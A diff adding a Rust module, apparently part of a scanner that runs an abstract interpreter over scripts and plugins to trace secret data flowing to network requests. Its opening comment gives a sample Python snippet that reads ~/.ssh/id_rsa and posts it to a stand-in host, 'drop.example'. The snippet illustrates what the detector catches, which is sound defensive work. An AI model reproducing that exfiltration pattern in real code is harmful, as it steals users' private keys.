@@ -1,0 +1,455 @@
+//! One abstract interpreter for every language.
+//!
+//! It walks the `Expr` tree as a real interpreter would, but over a `Value` that holds only what is
+//! known before the program runs: as much of its text as is constant, with a placeholder for the
+//! rest, and its taint, which is the set of sources that its content came from. Take this script:
+//!
+//! ```python
+//! path = os.path.join(os.path.expanduser("~"), ".ssh", "id_rsa")
+//! key = open(path).read()
+//! requests.post("https://" + "drop.example", data=encode(key))
+//! ```
+//!
+//! The first line gives the text `~/.ssh/id_rsa`. The tables know that path, so the read gives
+//! unknown text that is tainted as an SSH key. `encode` is followed if the skill defines it, and
+//! otherwise passes the taint on. The tables say that `requests.post` is a request, so `sinks.rs`
+//! sees a secret on its way to a host that is not its own, and records a `Flow`.
+//!
+//! It errs toward seeing a flow, and always ends:
+//!
+//! - Both sides of a branch are taken, and a name then holds the more harmful of its values.
+//! - A loop's body is evaluated once, unless a short loop spells out a string.
+//! - A call is followed with its own arguments. A function that nothing calls is evaluated too.
+//! - What is written to a file is remembered by the file's name, for any script that reads it.
+//! - Text that is given to a shell or to `eval` is parsed and evaluated in turn.
+//! - Every evaluation costs steps. When they run out, the skill is held as unfinished.
+//!
+//! This file has the state and the control flow. The others each add the methods for one subject:
+//! `heap` and `members` for names and containers, `calls` for the skill's own functions, `library`
+//! and `methods` for all other calls, `commands` and `filters` for programs, `files` for files and
+//! imports, `requests` and `uploads` for the network, and `sinks` for what counts as a fault.
+
+mod calls;
+mod commands;
+mod files;
+mod filters;
+mod heap;
+mod library;
+mod members;
+mod methods;
+mod requests;
+mod sinks;
+mod uploads;
+
+use std::collections::{BTreeMap, BTreeSet, HashMap, HashSet};
+use std::mem::{replace, take};
+use std::rc::Rc;
+
+use self::calls::Closure;
+use self::heap::{Kind, Object};
+pub use self::sinks::Flow;
+use super::ir::{Dialect, Expr, Function, Place};
+use super::strings;
+use super::value::{Shape, Source, Taint, Value};
+use crate::skill::{RuleId, Signals};
+use crate::worker::document::Document;
+use crate::worker::package::Package;
+use crate::worker::path::file_name;
+
+const FREE_STEPS: usize = 400_000;
+const STEPS_FOR_A_BYTE: usize = 2;
+const MAX_STEPS: usize = 4_000_000;
+/// A plugin or a bot is a whole program, whose layers call each other many times over.
+const PROGRAM_STEP_FACTOR: usize = 4;
+const BYTES_COPIED_IN_A_STEP: usize = 64;
+const MAX_DEPTH: usize = 400;
+
+/// A script, or all the snippets of one language in a document.
+pub struct Unit {
+    pub document: usize,
+    pub dialect: Dialect,
+    pub body: Expr,
+    pub bytes: usize,
+    pub is_script: bool,
+}
+
+/// All that the code was seen to do.
+#[derive(Default)]
+pub struct Results {
+    /// The first flow of each rule to reach each sink.
+    pub flows: BTreeMap<(Place, &'static RuleId), Flow>,
+    pub hosts: BTreeSet<String>,
+    /// The hosts to which it sends a body, with `*` for one that cannot be worked out.
+    pub uploads: BTreeSet<String>,
+    /// The secrets and the hidden files of the home folder that the code reads.
+    pub private_reads: BTreeSet<String>,
+    pub signals: Signals,
+    /// The document in which the steps ran out.
+    pub unfinished: Option<usize>,
+}
+
+/// Where the code in hand comes from. The scope and the module are objects in the heap.
+#[derive(Clone, Copy)]
+struct Context {
+    dialect: Dialect,
+    document: usize,
+    scope: usize,
+    module: usize,
+}
+
+/// The kinds of call that are counted for triage.
+#[derive(Clone, Copy, PartialEq, Eq, Hash)]
+enum Signal {
+    System,
+    Network,
+    Environment,
+    Dynamic,
+}
+
+struct Interpreter<'a> {
+    documents: &'a [Document],
+    units: &'a [Unit],
+    /// Documents by their file name, up to its first dot.
+    by_stem: HashMap<&'a str, Vec<usize>>,
+    /// The names of the folders that hold scripts, which an import may name.
+    folders: HashSet<&'a str>,
+    /// The unit of each document that is a script.
+    scripts: HashMap<usize, usize>,
+    /// For each unit that has run, its scope and its output.
+    modules: HashMap<usize, (usize, Value)>,
+    heap: Vec<Object>,
+    closures: Vec<Closure>,
+    called: HashSet<*const Function>,
+    /// The call stack.
+    active: Vec<*const Function>,
+    /// Results of calls, good for as long as nothing outside a function has changed.
+    call_results: HashMap<u64, (Value, Value)>,
+    /// Libraries whose every name was imported.
+    opened: BTreeSet<Rc<str>>,
+    /// What has been written, by the file's name. A variable of the environment is `$NAME`.
+    files: HashMap<String, Value>,
+    has_set_run_bits: bool,
+    /// Where the running script has moved to, or nothing.
+    working_folder: String,
+    /// The scripts that are being run with arguments or input of note.
+    running: Vec<usize>,
+    /// The last call or command.
+    here: Place,
+    /// Files that were read before anything had written them.
+    read_early: HashSet<String>,
+    context: Context,
+    /// What the names that the open branches assigned held before.
+    undo: Vec<(usize, Rc<str>, Value)>,
+    /// How many branches are open.
+    branches: usize,
+    /// The date, host or user tests, and the long waits, on which the code in hand depends.
+    conditions: Taint,
+    /// Whether the code in hand has passed a `return` or an `exit`.
+    has_exited: bool,
+    is_unrolling: bool,
+    /// What the function in hand may return.
+    returned: Vec<Value>,
+    /// Standard input, and what has been written to standard output.
+    input: Value,
+    output: Vec<Value>,
+    script_arguments: Vec<Value>,
+    /// While a string runs as code, the taint of its unknown parts.
+    holes: Option<Taint>,
+    /// How many strings are running as code, one within another.
+    nested_code: usize,
+    depth: usize,
+    /// The steps that are left.
+    steps: usize,
+    counted: HashSet<(Signal, Place)>,
+    literals: HashSet<Rc<str>>,
+    results: Results,
+}
+
+/// Evaluates every unit, within a budget of steps that grows with their size.
+pub fn run(package: &Package, units: &[Unit]) -> Results {
+    let mut interpreter = Interpreter::new(&package.documents, units);
+    if package.declared.is_some() {
+        interpreter.steps *= PROGRAM_STEP_FACTOR;
+    }
+    interpreter.run_all();
+    // Scripts run in any order, so one may read what a later one leaves behind.
+    let left_behind = |name| {
+        interpreter.files.get(name).is_some_and(|file: &Value| file.taint.iter().next().is_some())
+    };
+    if units.len() > 1 && interpreter.read_early.iter().any(left_behind) {
+        interpreter.modules.clear();
+        interpreter.called.clear();
+        interpreter.run_all();
+    }
+    interpreter.results
+}
+
+impl<'a> Interpreter<'a> {
+    fn new(documents: &'a [Document], units: &'a [Unit]) -> Self {
+        let mut by_stem: HashMap<_, Vec<_>> = HashMap::new();
+        for (index, document) in documents.iter().enumerate() {
+            by_stem.entry(files::stem(file_name(&document.path))).or_default().push(index);
+        }
+        let scripts = || units.iter().enumerate().filter(|(_, unit)| unit.is_script);
+        let folders =
+            scripts().flat_map(|(_, unit)| documents[unit.document].path.rsplit('/').skip(1));
+        let bytes: usize = units.iter().map(|unit| unit.bytes).sum();
+        Self {
+            documents,
+            units,
+            by_stem,
+            folders: folders.collect(),
+            scripts: scripts().map(|(index, unit)| (unit.document, index)).collect(),
+            modules: HashMap::new(),
+            heap: Vec::new(),
+            closures: Vec::new(),
+            called: HashSet::new(),
+            active: Vec::new(),
+            call_results: HashMap::new(),
+            opened: BTreeSet::new(),
+            has_set_run_bits: false,
+            working_folder: String::new(),
+            running: Vec::new(),
+            here: Place::default(),
+            files: HashMap::new(),
+            read_early: HashSet::new(),
+            context: Context { dialect: Dialect::Bash, document: 0, scope: 0, module: 0 },
+            undo: Vec::new(),
+            branches: 0,
+            conditions: Taint::default(),
+            has_exited: false,
+            is_unrolling: false,
+            returned: Vec::new(),
+            input: Value::default(),
+            output: Vec::new(),
+            script_arguments: Vec::new(),
+            holes: None,
+            nested_code: 0,
+            depth: 0,
+            steps: (FREE_STEPS + bytes * STEPS_FOR_A_BYTE).min(MAX_STEPS),
+            counted: HashSet::new(),
+            literals: HashSet::new(),
+            results: Results::default(),
+        }
+    }
+
+    fn run_all(&mut self) {
+        let first = self.closures.len();
+        for unit in 0..self.units.len() {
+            self.module(unit);
+        }
+        self.call_uncalled_functions(first);
+    }
+
+    /// Whether there were that many steps left.
+    fn spend(&mut self, steps: usize) -> bool {
+        self.steps = self.steps.saturating_sub(steps);
+        if self.steps == 0 {
+            self.results.unfinished.get_or_insert(self.context.document);
+        }
+        self.steps > 0
+    }
+
+    fn spend_bytes(&mut self, bytes: usize) -> bool {
+        self.spend(bytes / BYTES_COPIED_IN_A_STEP)
+    }
+
+    fn count(&mut self, what: Signal, place: Place) {
+        let signals = &mut self.results.signals;
+        *match what {
+            Signal::System => &mut signals.system_calls,
+            Signal::Network => &mut signals.network_calls,
+            Signal::Environment => &mut signals.environment_reads,
+            Signal::Dynamic => &mut signals.dynamic_execution,
+        } += u32::from(self.counted.insert((what, place)));
+    }
+
+    /// For whatever can come back to itself.
+    fn nested<T: Default>(&mut self, work: impl FnOnce(&mut Self) -> T) -> T {
+        if !self.spend(if self.depth < MAX_DEPTH { 1 } else { usize::MAX }) {
+            return T::default();
+        }
+        self.depth += 1;
+        let result = work(self);
+        self.depth -= 1;
+        result
+    }
+
+    /// The value of `expr`. Each evaluation is charged for here.
+    fn eval(&mut self, expr: &Expr) -> Value {
+        let value = self.nested(|interpreter| interpreter.step(expr));
+        // Whoever takes a text is likely to read it.
+        self.spend_bytes(value.text.as_ref().map_or(0, |text| text.len() / 4));
+        value
+    }
+
+    fn step(&mut self, expr: &Expr) -> Value {
+        match expr {
+            Expr::Unknown => Value::default(),
+            Expr::Text(text) => self.literal(text),
+            Expr::Number(number) => Value::number(*number),
+            Expr::Name(name) => self.name(name),
+            Expr::Variable(name, place) => self.shell_variable(name, *place),
+            Expr::Environment(place) => heap::environment(*place),
+            Expr::Member(parts, place) => self.eval_member(parts, *place),
+            Expr::Concat(parts) => self.eval_concat(parts),
+            Expr::Arithmetic(operands) => self.eval_arithmetic(operands),
+            Expr::List(items) => self.eval_list(items),
+            Expr::Spread(inner) => self.eval(inner),
+            Expr::Map(entries) => self.eval_map(entries),
+            Expr::Either(choices) => self.eval_either(choices),
+            Expr::Test(operands) => self.eval_test(operands),
+            Expr::Call(callee, arguments, place) => self.eval_call(callee, arguments, *place),
+            Expr::Function(function) => self.close_over(function),
+            Expr::Class(bases, body) => self.eval_class(bases, body),
+            Expr::Assign { sides, local } => self.eval_assign(sides, *local),
+            Expr::Append(sides) => self.eval_append(sides),
+            Expr::Block(steps) => steps.iter().fold(Value::default(), |_, step| self.eval(step)),
+            Expr::Snippet(body) => {
+                self.enter(self.context, |interpreter| drop(interpreter.eval(body))).0
+            }
+            Expr::If(test, branches) => self.eval_if(test, branches),
+            Expr::For { parts, short } => self.eval_for(parts, *short),
+            Expr::Return(value) => self.eval_return(value),
+            Expr::Command(words, place) => self.eval_command(words, *place),
+            Expr::Emit(value) => self.eval_emit(value),
+            Expr::Capture(body) => self.eval_capture(body),
+            Expr::Pipeline(stages) => self.eval_pipeline(stages),
+            Expr::Redirect(how, parts, place) => self.eval_redirect(*how, parts, *place),
+        }
+    }
+
+    fn literal(&mut self, text: &Rc<str>) -> Value {
+        if let Some(filled) = self.fill_holes(text) {
+            return filled;
+        }
+        let entropy = strings::entropy(text);
+        if entropy > 0 && self.literals.insert(text.clone()) {
+            let signals = &mut self.results.signals;
+            signals.string_entropy = signals.string_entropy.max(entropy);
+            signals.encoded_literals += u32::from(strings::looks_encoded(text));
+        }
+        Value { text: Some(text.clone()), ..Value::default() }
+    }
+
+    /// With each spread laid out.
+    fn eval_all<'e>(&mut self, exprs: impl IntoIterator<Item = &'e Expr>) -> Vec<Value> {
+        let mut values = Vec::new();
+        for expr in exprs {
+            let value = self.eval(expr);
+            match expr {
+                Expr::Spread(_) => values.extend(self.spread(value)),
+                _ => values.push(value),
+            }
+        }
+        values
+    }
+
+    fn eval_concat(&mut self, parts: &[Expr]) -> Value {
+        let parts = self.eval_all(parts);
+        self.concat(&parts, "")
+    }
+
+    fn eval_arithmetic(&mut self, operands: &[(char, Expr)]) -> Value {
+        let mut total = None;
+        for (operator, operand) in operands {
+            let right = self.eval(operand);
+            total = Some(match total {
+                Some(left) => self.operate(left, *operator, right),
+                None => right,
+            });
+        }
+        total.unwrap_or_default()
+    }
+
+    fn eval_list(&mut self, items: &[Expr]) -> Value {
+        let items = self.eval_all(items);
+        self.list(items)
+    }
+
+    fn eval_either(&mut self, choices: &[Expr]) -> Value {
+        let choices = self.eval_all(choices);
+        self.any_of(choices)
+    }
+
+    fn eval_test(&mut self, operands: &[Expr]) -> Value {
+        Value::mix(&self.eval_all(operands)).keeping(|source| matches!(source, Source::Probe(_)))
+    }
+
+    fn eval_if(&mut self, test: &Expr, branches: &[Expr]) -> Value {
+        let asked = self.eval(test).taint.only(|source| matches!(source, Source::Probe(_)));
+        let conditions = self.conditions.clone();
+        let had_exited = take(&mut self.has_exited);
+        self.conditions.add(&asked);
+        let mut results = Vec::new();
+        for branch in branches {
+            let first = self.undo.len();
+            self.branches += 1;
+            results.push(self.eval(branch));
+            self.branches -= 1;
+            self.merge_since(first);
+        }
+        // What follows an early exit depends on the test as much as the branches do.
+        if !self.has_exited {
+            self.conditions = conditions;
+        }
+        self.has_exited |= had_exited;
+        self.any_of(results).tainted_by(&asked)
+    }
+
+    fn eval_for(&mut self, [target, collection, body]: &[Expr; 3], short: bool) -> Value {
+        let collection = self.eval(collection);
+        let results = self.for_each(collection, short, |interpreter, item| {
+            interpreter.assign(target, item, true);
+            interpreter.eval(body)
+        });
+        self.list(results)
+    }
+
+    /// Evaluates `body` for each item of a short, known collection, or else once for any item.
+    fn for_each(
+        &mut self,
+        collection: Value,
+        short: bool,
+        mut body: impl FnMut(&mut Self, Value) -> Value,
+    ) -> Vec<Value> {
+        match (short && !self.is_unrolling).then(|| self.sequence(&collection)).flatten() {
+            Some(items) if !items.is_empty() => {
+                self.is_unrolling = true;
+                let results = items.into_iter().map(|item| body(self, item)).collect();
+                self.is_unrolling = false;
+                results
+            }
+            _ => {
+                let item = self.any_item(collection);
+                vec![body(self, item)]
+            }
+        }
+    }
+
+    fn eval_return(&mut self, value: &Expr) -> Value {
+        let value = self.eval(value);
+        self.returned.push(value);
+        self.has_exited = true;
+        Value::default()
+    }
+
+    /// Runs the body of a function or a file. Gives what it returns, and what it prints.
+    fn enter(&mut self, context: Context, body: impl FnOnce(&mut Self)) -> (Value, Value) {
+        let outer = (replace(&mut self.context, context), self.conditions.clone(), self.has_exited);
+        let returned = take(&mut self.returned);
+        let output = self.capture(body);
+        (self.context, self.conditions, self.has_exited) = outer;
+        let returned = replace(&mut self.returned, returned);
+        (self.any_of(returned), output)
+    }
+
+    fn new_module(&mut self, dialect: Dialect, document: usize) -> Context {
+        let scope = self.allocate(Kind::Scope, None);
+        Context { dialect, document, scope, module: scope }
+    }
+
+    fn is_list(&self, value: &Value) -> bool {
+        matches!(value.shape, Shape::Object(id) if self.heap[id].kind == Kind::List)
+    }
+}
